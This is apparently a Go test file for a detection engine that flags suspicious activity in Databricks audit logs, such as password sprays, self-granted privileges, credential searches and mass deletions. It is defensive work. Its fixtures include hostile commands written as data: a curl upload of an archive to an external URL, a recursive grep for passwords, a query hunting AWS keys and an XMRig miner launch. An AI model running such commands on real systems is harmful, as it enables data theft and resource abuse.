package detect

import (
	"fmt"
	"slices"
	"testing"
	"time"

	"github.com/databricks-audit-exporter/databricks-audit-exporter/internal/testkit"
)

const (
	atOffice   = "|ADDRESS=198.51.100.7|AGENT=cli/1.0"
	atNewPlace = "|ADDRESS=203.0.113.9|AGENT=cli/1.0"
	atBobsHome = "|ADDRESS=198.18.0.5|AGENT=cli/1.0"
	onCompute  = "|ADDRESS=10.0.0.8"
	asBob      = "|ACTOR=bob@example.com"
	asPartner  = "|ACTOR=|recipient_name=partner"
	logIn      = "accounts|tokenLogin"
	command    = "notebook|runCommand|commandText="
	shareQuery = uc + "deltaSharingQueryTable" + asPartner
	csvResult  = "databrickssql|downloadQueryResult|fileType=csv|queryId=#"
)

// settledDays is how long the account of settled has been at work.
const settledDays = 9

// settled returns a harness that also reports signs. Ann, Bob, a job and a partner have had the same day each day.
func settled(t *testing.T, rules *Rules) *harness {
	h := newHarness(t, rules)
	for _, spec := range []string{
		logIn + atOffice, logIn + atOffice + principal, logIn + atOffice + asBob, logIn + atBobsHome + asBob, shareQuery + atOffice,
		readTable + "sales.gold.orders", readTable + "people.pay.slips" + asBob, "secrets|getSecret|scope=sales|key=k",
		uc + "createTable|catalog_name=dev|schema_name=ann|name=t", command + `requests.post("https://chat.example.com/hook")`,
	} {
		h.daily(settledDays, 1, spec)
	}
	clear(h.found)
	h.reportsSigns = true
	return h
}

// then observes the events a minute apart, on the day after settled's.
func (h *harness) then(specs []string) {
	for i, spec := range specs {
		h.see(settledDays*oneDay+time.Duration(i)*time.Minute, spec)
	}
}

func times(n int, spec string) []string { return slices.Repeat([]string{spec}, n) }

func grantOf(privilege, to, securableType, name string) string {
	return fmt.Sprintf(`%s[{"principal":%q,"add":[%q]}]|securable_type=%s|securable_full_name=%s`, grant, to, privilege, securableType, name)
}

func TestEachHostOfACommandIsKnownByItself(t *testing.T) {
	h := settled(t, mustCompile(t, ""))
	h.daily(settledDays, 1, command+`df.write.save("s3://one/a")`)
	h.daily(settledDays, 1, command+`df.write.save("s3://two/a")`)
	clear(h.found)
	h.then([]string{command + `dbutils.fs.cp("s3://one/a", "s3://two/a")`})
	h.expect("command_sends_to_new_host", 0, "on a copy between known buckets")
}

func TestEachGranteeOfAGrantGains(t *testing.T) {
	const change = `{"principal":"%s@example.com","add":["SELECT"]}`
	for _, names := range [][2]string{{"ann", "bob"}, {"bob", "ann"}} {
		h := settled(t, mustCompile(t, ""))
		changes := fmt.Sprintf("["+change+","+change+"]", names[0], names[1])
		h.then([]string{"jobs|update", grant + changes + "|securable_type=table|securable_full_name=a.b.c" + principal + onCompute})
		h.expect("job_changed_for_own_gain", 1, "after "+changes)
	}
}

// withHistory has, for each rule, runs of events that follow settled.
var withHistory = map[string]struct{ fires, quiet [][]string }{
	"first_discovery":     {[][]string{{"secrets|listScopes"}, {uc + "listConnections"}}, [][]string{{uc + "listTables"}}},
	"first_access":        {[][]string{{"postgres|generateDatabaseCredential"}}, [][]string{{"secrets|getSecret|scope=sales|key=k"}}},
	"first_rights_change": {[][]string{{"jobs|changeJobAcl"}, {"groups|addPrincipalToGroup"}}, [][]string{{uc + "getPermissions"}}},
	"first_persistence": {
		[][]string{{"jobs|update"}, {`clusters|create|init_scripts=[{"workspace":{"destination":"/a.sh"}}]`}},
		[][]string{{"clusters|create|init_scripts=[]"}},
	},
	"first_trust": {[][]string{{"oauth2|createCustomAppIntegration"}}, [][]string{{"oauth2|getCustomAppIntegration"}}},
	"first_way_out": {
		[][]string{{csvResult}, {"filesystem|filesGet" + atOffice}, {readTable + "sales.gold.orders" + atOffice}},
		[][]string{{csvResult + "|fileType=arrows"}, {"filesystem|filesGet" + onCompute}},
	},
	"first_concealment": {[][]string{{uc + "disableSystemSchema"}}, [][]string{{uc + "enableSystemSchema"}}},
	"first_destruction": {
		[][]string{{"jobs|delete"}, {uc + "deleteTable|full_name_arg=people.pay.slips"}},
		[][]string{{"clusters|delete"}, {uc + "deleteTable|full_name_arg=dev.ann.t"}, {"servicePrincipalCredentials|delete"}},
	},
	"first_compute": {[][]string{{"clusters|create"}}, [][]string{{"clusters|start"}}},

	"new_network":              {[][]string{{"jobs|runNow" + atNewPlace}}, [][]string{{logIn + atOffice}, {oddLogin}}},
	"service_from_new_network": {[][]string{{logIn + atNewPlace + principal}, {shareQuery + atNewPlace}}, [][]string{{logIn + atNewPlace}}},
	"new_client":               {[][]string{{logIn + atOffice + "|AGENT=dbt/1"}}, [][]string{{logIn + onCompute + "|AGENT=spark/3"}}},
	"recipient_from_new_place": {[][]string{{shareQuery + atNewPlace + "|AGENT=curl/8"}}, [][]string{{shareQuery + atNewPlace}}},
	"token_made_from_new_network": {
		[][]string{{"accounts|generateDbToken" + atNewPlace}}, [][]string{{"accounts|generateDbToken" + atOffice}},
	},
	"away_while_at_work": {
		[][]string{
			{"notebook|openNotebook|SESSION=s" + atOffice, logIn + atNewPlace},
			{"notebook|openNotebook|SESSION=s" + atOffice, "notebook|openNotebook|SESSION=s" + atNewPlace},
		},
		[][]string{{"notebook|openNotebook|SESSION=s" + atNewPlace, logIn + atNewPlace}},
	},
	"login_after_refusals": {
		[][]string{append(times(3, "accounts|login|STATUS=401"+atNewPlace), "accounts|login"+atNewPlace)},
		[][]string{append(times(3, "accounts|login|STATUS=401"+atBobsHome), "accounts|login"+atNewPlace)},
	},
	"person_at_colleague_address": {
		[][]string{{logIn + atBobsHome}},
		[][]string{{logIn + atBobsHome + asBob}, {logIn + "|ADDRESS=198.18.0.6"}, {logIn + atOffice + "|ACTOR=new@example.com"}},
	},
	"password_spray": {
		[][]string{times(8, "accounts|accountLoginCodeAuthentication|STATUS=401|ACTOR=|user=u#@example.com"+atNewPlace)},
		[][]string{append(times(7, "accounts|login|STATUS=401|ACTOR=u#@example.com"+atOffice), "accounts|login|STATUS=401"+atOffice)},
	},
	"spray_from_many_networks": {
		[][]string{times(12, "accounts|passwordVerifyAuthentication|STATUS=401|ACTOR=u#@example.com|ADDRESS=2001:db8:#::1")},
		[][]string{times(12, "accounts|login|STATUS=401|ACTOR=u#@example.com"+atNewPlace)},
	},

	"some_refusals": {
		[][]string{times(5, uc+"getTable|STATUS=403|full_name_arg=a.b.t#")}, [][]string{times(9, uc+"getTable|STATUS=403|full_name_arg=a.b.t")},
	},
	"new_catalog_read":   {[][]string{{readTable + "people.pay.slips"}}, [][]string{{readTable + "sales.raw.t"}}},
	"several_new_tables": {[][]string{times(10, readTable+"people.pay.t#")}, [][]string{times(10, readTable+"dev.ann.t#")}},
	"new_secret_scope":   {[][]string{{"secrets|getSecret|scope=pay|key=k"}}, [][]string{{"secrets|getSecret|scope=sales|key=other"}}},
	"secret_fetched_from_outside": {
		[][]string{{"secrets|getSecret|scope=pay|key=k" + atOffice}}, [][]string{{"secrets|getSecret|scope=pay|key=k" + onCompute}},
	},
	"credentials_searched_for": {
		[][]string{{command + "SELECT * FROM tickets WHERE body LIKE '%AKIA%'"}, {command + "%sh grep -ri password /Workspace"}},
		[][]string{{command + "SELECT * FROM users WHERE country LIKE 'Slovakia'"}, {command + `password = dbutils.secrets.get("a", "b")`}},
	},
	"data_fetched_from_outside": {
		[][]string{times(10, readTable+"sales.gold.t#"+atOffice)}, [][]string{times(10, readTable+"sales.gold.t#"+onCompute)},
	},

	"grant_to_self": {
		[][]string{{grantOf("SELECT", "Ann@example.com", "table", "a.b.c")}, {"groups|addPrincipalToGroup|user_name=ann@example.com"}},
		[][]string{{grantOf("SELECT", "bob@example.com", "table", "a.b.c")}, {grant + `[{"principal":"ann@example.com","remove":["SELECT"]}]`}},
	},
	"unused_schema_handed_over": {
		[][]string{{grantOf("ALL_PRIVILEGES", "team", "schema", "dev.team")}, {grantOf("MANAGE", "team", "catalog", "dev")}},
		[][]string{{grantOf("MANAGE", "team", "schema", "people.pay")}, {grantOf("MANAGE", "team", "table", "dev.team.t")}},
	},
	"grant_all_privileges": {
		[][]string{{grantOf("ALL_PRIVILEGES", "team", "catalog", "people")}, {grantOf("ALL_PRIVILEGES", "team", "table", "dev.team.t")}},
		[][]string{{grantOf("ALL_PRIVILEGES", "team", "schema", "dev.team")}, {grantOf("ALL_PRIVILEGES", "account users", "catalog", "people")}},
	},
	"mask_dropped": {[][]string{{command + "ALTER TABLE t ALTER COLUMN c DROP MASK"}}, [][]string{{command + "ALTER TABLE t DROP COLUMN c"}}},

	"new_downloads":  {[][]string{times(3, csvResult)}, [][]string{times(2, csvResult), times(3, csvResult+"|fileType=arrows")}},
	"more_downloads": {[][]string{times(8, csvResult)}, [][]string{times(8, "filesystem|filesGet|path=/Volumes/a/b/c/#"+onCompute)}},
	"new_destination": {
		[][]string{{"repos|createRepo|url=https://github.com/someone/notes"}, {uc + "createExternalLocation|url=s3://elsewhere/a"}},
		[][]string{{"repos|createRepo"}, {uc + "generateTemporaryPathCredential|operation=PATH_READ|url=s3://elsewhere/a"}},
	},
	"command_sends_to_new_host": {
		[][]string{
			{command + `df.write.jdbc("jdbc:postgresql://203.0.113.5:5432/d")`},
			{command + `requests.post("https://new.example.com") # https://chat.example.com`},
		},
		[][]string{
			{command + "%sh git clone https://github.com/someone/library"},
			{command + `requests.post("https://CHAT.example.com/other")`}, {command + `requests.get("https://new.example.com")`},
			{command + `df.write.jdbc("jdbc:postgresql://10.1.1.1/d")`}, {command + `requests.post(f"https://{host}/api")`},
		},
	},

	"done_and_undone": {
		[][]string{
			{uc + "createExternalLocation|name=spare", uc + "deleteExternalLocation|name_arg=spare"},
			{grantOf("SELECT", "bob", "table", "a.b.c"), grant + `[{"principal":"bob","remove":["SELECT"]}]|securable_type=table|securable_full_name=a.b.c`},
		},
		[][]string{
			{uc + "createExternalLocation|name=next", uc + "deleteExternalLocation|name_arg=former"},
			{"accounts|addPrincipalToGroup|targetUserName=b|targetGroupName=next", "accounts|removePrincipalFromGroup|targetUserName=b|targetGroupName=former"},
			{grant + `[{"principal":"bob","add":["SELECT"],"remove":["MODIFY"]}]|securable_type=table|securable_full_name=a.b.c`},
		},
	},
	"evasive_command": {
		[][]string{{command + "%sh curl -T a.tgz $URL"}, {command + `for c in dbutils.secrets.get("a", "b"): print(c)`}},
		[][]string{{command + `password = dbutils.secrets.get("a", "b")`}},
	},
	"attack_tool_in_command": {
		[][]string{{command + "%sh ./XMRig -o pool"}, {`clusters|create|spark_env_vars={"POOL":"stratum+tcp://pool.example.com"}`}},
		[][]string{{command + "%sh ls"}, {command + "SELECT concat (a, b)"}},
	},

	"schema_dropped_by_force": {
		[][]string{{uc + "deleteSchema|full_name_arg=people.pay|force=true"}},
		[][]string{{uc + "deleteSchema|full_name_arg=people.pay"}, {uc + "deleteSchema|full_name_arg=dev.ann|force=true"}},
	},
	"tables_deleted_elsewhere": {
		[][]string{times(20, uc+"deleteTable|full_name_arg=people.pay.template#")},
		[][]string{times(20, uc+"deleteTable|full_name_arg=people.pay.t#__dbt_tmp")},
	},
	"several_deletions": {[][]string{times(8, "jobs|delete|job_id=#")}, [][]string{times(7, "jobs|delete|job_id=#")}},
	"new_tables_written": {
		[][]string{times(8, readTable+"people.pay.t#|operation=READ_WRITE")}, [][]string{times(8, readTable+"people.pay.t#")},
	},
	"large_compute": {
		[][]string{{"clusters|create|num_workers=16"}, {"clusters|create|spark_version=15.4.x-gpu-ml"}, {"clusters|create|node_type_id=p4d.24xlarge"}},
		[][]string{{"clusters|create|num_workers=8|node_type_id=m5d.xlarge"}},
	},
	"many_large_clusters": {[][]string{times(4, "clusters|create|num_workers=20")}, [][]string{times(4, "clusters|create|num_workers=2")}},
	"much_new_compute":    {[][]string{times(5, "clusters|create")}, [][]string{times(4, "clusters|create")}},
}

func TestRulesThatFollowAHistory(t *testing.T) {
	rules := mustCompile(t, "")
	for id, c := range withHistory {
		for want, runs := range [][][]string{c.quiet, c.fires} {
			for _, run := range runs {
				h := settled(t, rules)
				h.then(run)
				h.expect(id, want, fmt.Sprint("on ", run[0], " and ", len(run)-1, " more"))
				testkit.Equal(t, "conditions that failed", len(h.failures), 0)
			}
		}
	}
}

func TestAnActorIsBackAfterSilence(t *testing.T) {
	for days, want := range map[time.Duration]int{20: 0, 21: 1} {
		h := settled(t, mustCompile(t, ""))
		h.see((settledDays-1+days)*oneDay, logIn+atOffice)
		h.expect("back_after_silence", want, fmt.Sprint("after ", int(days), " days"))
	}
	h := newHarness(t, mustCompile(t, ""))
	h.see(0, logIn+atOffice)
	h.see(60*oneDay, logIn+atOffice)
	h.expect("back_after_silence", 0, "after one stray event")
}

func TestOneGrantIsOneFindingUnlessItsRuleIsTunedAway(t *testing.T) {
	const everything = grant + `[{"principal":"bob@example.com","add":["ALL_PRIVILEGES","MANAGE"]}]`
	for config, want := range map[string]string{
		"": "grant_all_privileges",
		"rules: [{id: grant_all_privileges, enabled: false}]":                      "grant_manage",
		"rules: [{id: grant_all_privileges, severity: low}]":                       "grant_all_privileges grant_manage",
		"exceptions: [{rules: [grant_all_privileges], actors: [ann*], reason: r}]": "grant_manage",
	} {
		h := newHarness(t, mustCompile(t, config))
		h.see(0, everything)
		testkit.Equal(t, config, h.fired(), want)
	}
}
